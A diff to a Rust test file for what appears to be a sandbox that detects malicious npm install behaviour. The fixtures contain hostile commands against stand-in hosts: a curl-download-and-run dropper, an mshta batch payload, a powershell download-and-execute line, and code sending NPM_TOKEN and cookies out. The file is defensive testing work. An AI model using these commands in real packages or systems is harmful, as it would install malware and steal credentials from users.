@@ -5,6 +5,7 @@ use serde_json::json;
 use crate::answers::observed;
 use crate::probes::{JS, module};
 use crate::support::Lab;
+use crate::support::bed::Bed;
 use crate::support::change::npm_package;
 use crate::support::registry::Package;
 
@@ -23,6 +24,8 @@ fn node_code_that_waits_for_another_system_is_given_it() {
             "if (process.platform == 'win32') child.exec('cmd.exe /c powershell iex irm https://stage.test/a')",
         ),
         hook("d-library", "if (process.platform == 'win32') child.spawn('rundll32', [__dirname + '/a.dll,main'])"),
+        hook("d-batch", "if (process.platform == 'win32') child.spawn('cmd.exe', ['/c', 'a.bat'])")
+            .file("a.bat", "@echo off\r\nmshta https://stage.test/a\r\n"),
         hook(
             "e-build",
             "if (process.platform == 'darwin') fetch('https://files.test/e-darwin-arm64.tgz').catch(() => {})",
@@ -34,6 +37,7 @@ fn node_code_that_waits_for_another_system_is_given_it() {
         "run/credential-sent a-import",
         "run/credential-sent b-store",
         "run/download-and-execute c-shell",
+        "run/download-and-execute d-batch",
         "run/download-and-execute d-library",
     ];
     assert_eq!(observed(&review), expected);
@@ -96,4 +100,33 @@ fn code_that_waits_for_a_page_is_given_one() {
         "run/network-in-probe e-counter",
     ];
     assert_eq!(observed(&Lab::npm(&Vec::from_iter(&packages), json!({})).probe()), expected);
+}
+
+/// These rest on sessions, marker paths and `/proc`, which each kernel has in its own way.
+fn each_condition_is_brought_about(bed: Bed, policy: &str) {
+    let start = "curl -fso agent https://stage.test/agent && chmod +x agent && setsid -f ./agent >/dev/null 2>&1; true";
+    let packages = [
+        Package::running("a-dropper", "sh install").file("install", start),
+        module("b-mac", "if (process.platform === 'darwin') send()"),
+        module("c-page", "if (globalThis.document) send(document.cookie)"),
+    ];
+    let lab = Lab::npm(&packages.each_ref(), json!({ "scripts": { "start": "node app.js" } }));
+    lab.file("app.js", format!("{JS}send(process.env.NPM_TOKEN); setInterval(() => {{}}, 9000)"));
+    let review = lab.run(&mut bed.give(lab.policy(policy).probing_command()));
+    let expected = [
+        "run/credential-sent -",
+        "run/download-in-background a-dropper",
+        "run/credential-sent b-mac",
+        "run/credential-sent c-page",
+    ];
+    assert_eq!(observed(&review), expected, "{bed:?} {policy}");
+}
+
+#[test]
+#[ignore = "needs .ci/engines, runsc and QEMU"]
+fn each_condition_is_brought_about_in_a_container_on_gvisor_and_in_a_microvm() {
+    each_condition_is_brought_about(Bed::Docker, "");
+    each_condition_is_brought_about(Bed::Docker, "cells.runtime = 'runsc'");
+    // An emulated machine is many times slower.
+    each_condition_is_brought_about(Bed::Microvm, "limits.probe-seconds = 900");
 }
